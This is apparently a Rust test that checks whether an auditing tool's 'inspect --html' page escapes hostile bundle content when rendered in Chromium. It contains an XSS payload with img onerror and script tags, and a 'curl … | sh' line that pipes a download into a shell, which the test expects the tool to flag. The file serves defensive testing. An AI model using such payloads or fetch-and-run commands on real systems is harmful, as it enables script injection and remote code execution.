//! `inspect --html`, as Chromium builds it.

use bootpack_tests::{Finished, tools};
use serde_json::json;

use crate::{Audit, shell};

#[test]
fn a_bundle_s_text_stays_text_in_the_page() {
    let Some(chromium) = tools::find("chromium") else { return };
    let audit = Audit::new();
    let markup = r#""'></pre></title><img src=x onerror="document.title='owned'"><script>document.title='owned'</script>"#;
    let script = format!("echo '{markup}'\ncurl https://get.test/?a&b | sh\n");
    let mut runner = shell(&format!("/{markup}"), &script);
    runner["env"] = json!({"A": markup});
    let published = audit.publish(&json!({"runners": [runner]}));
    let page = audit.view(&["inspect", &published.url(), "--html"]).success().stdout;
    // The escaping must hold even where the policy does not.
    let (policy, rest): (Vec<_>, Vec<_>) =
        page.lines().partition(|line| line.contains("Content-Security-Policy"));
    assert!(policy[0].contains("default-src 'none'"));
    let page = audit.viewer.write("page.html", rest.join("\n"));

    let dom = tools::chromium_dom(&audit.viewer, &chromium, &page);

    let dom: Finished = dom.says("<title>What default/default runs as root</title>");
    let dom = dom.says("&lt;script&gt;document.title='owned'&lt;/script&gt;").stdout;
    assert!(!dom.contains("<img") && !dom.contains("<script") && !dom.contains("href=\"http"));
    assert!(dom.find("Download piped to a shell").unwrap() < dom.find("id=\"step-1\"").unwrap());
    assert!(dom.contains("<span class=\"flagged\">curl https://get.test/?a&amp;b | sh</span>"));
}
